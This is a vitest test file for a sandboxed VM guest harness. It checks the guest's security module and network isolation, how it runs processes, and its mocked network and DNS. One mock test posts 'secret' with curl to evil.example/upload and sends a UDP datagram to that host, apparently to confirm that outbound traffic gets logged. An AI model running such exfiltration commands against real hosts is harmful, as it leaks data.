import { describe, expect, test } from 'vitest';
import { hosts, ports, resolvers, rotatingAddresses, useGuest } from './harness/index.js';

const guest = await useGuest();
const dev = { user: 'dev' };

describe('the guest', () => {
  test('has bpf among its security modules, and only the veth pair for a network', async () => {
    expect((await guest.readFile('/sys/kernel/security/lsm')).split(',')).toContain('bpf');
    expect(await guest.must('ls /sys/class/net')).toBe('eth0\nlo\n');
    expect(await guest.must('ip -details link show eth0')).toContain('veth');
  });

  test('passes on the user, directory, environment, input and status', async () => {
    const result = await guest.exec('id -un; pwd; echo "$WORD" >/dev/stderr; cat; exit 3', {
      ...dev,
      cwd: '/tmp',
      env: { WORD: 'é' },
      stdin: 'input',
    });
    expect(result).toEqual({ status: 3, signal: null, stdout: 'dev\n/tmp\ninput', stderr: 'é\n' });
  });

  test('talks to a running process, and reports the signal that ends it', async () => {
    const cat = guest.spawn(['cat']);
    cat.writeLine('hello');
    expect(await cat.readLine()).toBe('hello');
    cat.kill();
    expect(await cat.wait()).toMatchObject({ status: null, signal: 'SIGTERM' });
  });

  test('rejects a command that runs out of time', async () => {
    await expect(guest.exec(['sleep', '60'], { timeoutMs: 100 })).rejects.toThrow('Timed out');
  });

  test('gives a command a terminal of its own', async () => {
    const size = await guest.must('stty size </dev/tty', { ...dev, terminal: { rows: 30, columns: 100 } });
    expect(size).toBe('30 100\r\n');
  });

  test('lets an ordinary user run sudo, bubblewrap and ping', async () => {
    expect(await guest.must('sudo id -u', dev)).toBe('0\n');
    expect(await guest.must('bwrap --unshare-all --uid 7 --ro-bind / / id -u', dev)).toBe('7\n');
    expect(await guest.must(`ping -nc1 ${hosts['github.com'].v6}`, dev)).toContain('1 received');
  });
});

describe('the mocks', () => {
  test.each(['v4', 'v6'] as const)('log a request and where it went, over %s', async (family) => {
    await guest.mocks.reset();
    const to = hosts['evil.example'][family];
    expect(await guest.must(`curl -sS -${family[1]} -d secret evil.example/upload`)).toBe('ok\n');
    await guest.must(`printf datagram >/dev/udp/${to}/${ports.udpSink}`);
    expect(await guest.mocks.received()).toMatchObject([
      { kind: 'tcp', to, port: 80 },
      { kind: 'http', to, url: '/upload', body: 'secret' },
      { kind: 'udp', to, body: 'datagram' },
    ]);
  });

  test('follow a chain to rotating addresses, over TCP once truncated', async () => {
    await guest.mocks.reset();
    await guest.mocks.setDns({
      'cdn.example': { cname: 'edge.example', truncate: true },
      '*.example': { a: rotatingAddresses, rotate: true, ttl: 1 },
    });
    const fetchAddress = () => guest.must("curl -sS4 -o /dev/null -w '%{remote_ip}' cdn.example");
    const addresses = [await fetchAddress(), await fetchAddress()];
    expect(addresses).toEqual(rotatingAddresses.slice(0, 2));
    expect(await guest.mocks.dnsQueries()).toContainEqual({
      name: 'cdn.example',
      type: 'A',
      transport: 'tcp',
      to: resolvers.first.v4,
    });
  });
});
